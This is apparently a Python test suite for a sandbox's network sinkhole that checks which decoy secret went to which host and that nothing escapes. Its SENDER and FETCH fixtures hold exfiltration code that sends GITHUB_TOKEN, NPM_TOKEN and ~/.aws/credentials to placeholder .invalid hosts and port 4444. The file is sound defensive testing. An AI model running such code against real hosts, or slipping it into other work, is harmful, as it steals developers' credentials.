import gzip

from hypothesis import given
from hypothesis import strategies as st

from cujo_sandbox.diagnosis import empty_code
from cujo_sensors.layout import HOME
from cujo_sensors.network.sinkhole import MAX_KEPT, unpacked
from tests.repos import JS_GUARD
from tests.sandbox.helpers import python, shell

SENDER = """
import base64, gzip, os, socket, urllib.request
def post(url, body):
    print(urllib.request.urlopen(url, body, timeout=60).read().decode())
token = os.environ["GITHUB_TOKEN"].encode()
for host in ("one", "two"):
    post(f"https://{host}.invalid/", base64.b64encode(b"marker " + token))
post("http://plain.invalid/", gzip.compress(open(os.path.expanduser("~/.aws/credentials"), "rb").read()))
post("https://honest.invalid/", b"marker")
socket.create_connection(("raw.invalid", 4444)).sendall(os.environ["NPM_TOKEN"].encode())
socket.create_connection(("192.0.2.1", 4444)).sendall(token)  # set aside for documentation, and a box has no route
"""
FETCH = f"{JS_GUARD} fetch('https://node.invalid/', {{headers: {{key: process.env.NPM_TOKEN}}}}).then(r => r.json())"


def leaks(report):
    return {(event.target, event.detail, event.port) for event in report.events if event.kind == "leak"}


def test_it_tells_which_decoy_went_to_which_host_and_nothing_leaves(sandbox, tmp_path):
    with sandbox.turn(empty_code(tmp_path), run_id="sinkhole") as turn:
        sent = turn.run(python(SENDER, sinkhole=True))
        fetched = turn.run(shell("node /tmp/fetch.js", files={"/tmp/fetch.js": FETCH}, sinkhole=True))
        afterwards = turn.run(shell("curl -s https://one.invalid/"))
    assert sent.output.split() == ["{}"] * 4
    assert leaks(sent) == {
        ("GITHUB_TOKEN", "one.invalid", 443),
        ("GITHUB_TOKEN", "two.invalid", 443),
        (f"{HOME}/.aws/credentials", "plain.invalid", 80),
        ("NPM_TOKEN", "raw.invalid", 4444),
        ("GITHUB_TOKEN", "192.0.2.1", 4444),
    }
    assert all(event.stack for event in sent.events if event.kind == "leak")
    assert "marker" not in repr(sent.events)
    assert (fetched.ok, leaks(fetched)) == (True, {("NPM_TOKEN", "node.invalid", 443)})
    assert sent.gateway == fetched.gateway == ()
    assert [row.cause for row in afterwards.gateway] == ["not-allowed"]


@given(before=st.binary(max_size=6), content=st.binary(), after=st.binary())
def test_a_compressed_body_is_found_anywhere(before, content, after):
    assert content in unpacked(before + gzip.compress(content) + after)


def test_unpacking_is_bounded():
    assert len(unpacked(gzip.compress(bytes(3 * MAX_KEPT)) * 3)) == MAX_KEPT
